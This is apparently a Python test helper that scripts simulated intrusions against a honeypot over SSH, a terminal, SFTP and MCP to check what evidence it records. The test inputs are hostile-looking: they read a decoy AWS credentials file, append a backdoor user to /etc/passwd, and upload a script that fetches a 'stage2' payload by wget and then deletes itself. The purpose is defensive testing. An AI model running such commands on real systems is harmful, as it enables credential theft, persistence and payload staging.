"""Visits that between them leave most kinds of evidence."""

import io
import json
import re
import urllib.request

BAIT = {
    "path": "/root/.aws/credentials",
    "content": "[default]\naws_access_key_id = AKIAEXAMPLE\n",
    "alertOnRead": True,
}
SPEC = {"ssh": {"logins": [{"user": "*", "password": "wrong", "action": "Refuse"}, {"user": "*", "password": "*"}]}}
SPEC |= {"mcp": {}, "sandbox": {"files": [BAIT]}}
SCRIPT = b"#!/bin/sh\nwget -q -t1 http://files.lab.test/stage2\ncurl -s http://10.200.0.9:8080/a\necho done\n"


def execute(client, command, piped=b""):
    stdin, stdout, _ = client.exec_command(command, timeout=90)
    stdin.write(piped)
    stdin.channel.shutdown_write()
    output = stdout.read()
    stdout.channel.recv_exit_status()
    return output


class Terminal:
    """A login shell in a terminal."""

    def __init__(self, client, term="xterm-256color", columns=100, rows=24):
        self.channel = client.invoke_shell(term, columns, rows)
        self.channel.settimeout(90)
        self.prompt()

    def prompt(self):
        seen = b""
        while not re.search(rb"\S+@\S+:.*[#$] (\x1b\[K)?$", seen):
            data = self.channel.recv(65536)
            assert data, f"the shell ended after {seen!r}"
            seen += data
        return seen

    def enter(self, line):
        self.channel.sendall(line + "\r")
        while self.channel.recv(1) not in (b"\n", b""):
            pass
        return self.prompt()

    def leave(self):
        self.channel.sendall("exit\r")
        self.channel.recv_exit_status()


def call_tool(url, command):
    """One MCP visit that runs one command."""
    headers = {"Content-Type": "application/json", "Accept": "application/json, text/event-stream"}

    def send(message=None, method="POST"):
        body = message and json.dumps({"jsonrpc": "2.0", **message}).encode()
        with urllib.request.urlopen(urllib.request.Request(url, body, headers, method=method), timeout=90) as answer:
            answer.read()
            return answer.headers

    hello = {"protocolVersion": "2025-06-18", "capabilities": {}, "clientInfo": {"name": "agent", "version": "1.0"}}
    headers["Mcp-Session-Id"] = send({"id": 1, "method": "initialize", "params": hello})["Mcp-Session-Id"]
    send({"method": "notifications/initialized"})
    send({"id": 2, "method": "tools/call", "params": {"name": "agterm_tool", "arguments": {"command": command}}})
    send(method="DELETE")


def varied(hp):
    """Visits a Honeypot of `SPEC` in four ways, and returns the sealed sessions by name."""
    hp.ssh("true", user="oracle", password="wrong", check=False)
    with hp.paramiko() as client:
        execute(client, "echo out-$((6*7)); echo err >&2; exit 3")
        execute(client, "sh", b"echo piped-script\n")
        execute(
            client, f"cat {BAIT['path']}; echo 'nobody2:x:9:9::/:/bin/sh' >>/etc/passwd; printf '\\377' >/tmp/$'\\377'"
        )
    with hp.paramiko(user="admin", source="10.200.0.3") as client:
        terminal = Terminal(client)
        terminal.enter("echo tyqe\x7f\x7fped-here")
        terminal.enter(r"printf '\e[31mred\e[m \e]52;c;aGk=\a\e]0;title\a\e[6nplain\n'")
        terminal.leave()
    with hp.paramiko(user="deploy") as client:
        with client.open_sftp() as sftp:
            sftp.putfo(io.BytesIO(SCRIPT), "/tmp/setup.sh")
        execute(client, "sh /tmp/setup.sh; rm /tmp/setup.sh")
    call_tool(hp.mcp_url, "echo by-agent | tee /tmp/note")
    words = {"exec": "nobody2", "terminal": "typed-here", "upload": "setup.sh", "mcp": "by-agent"}
    return {name: hp.evidence.sealed(word) for name, word in words.items()}
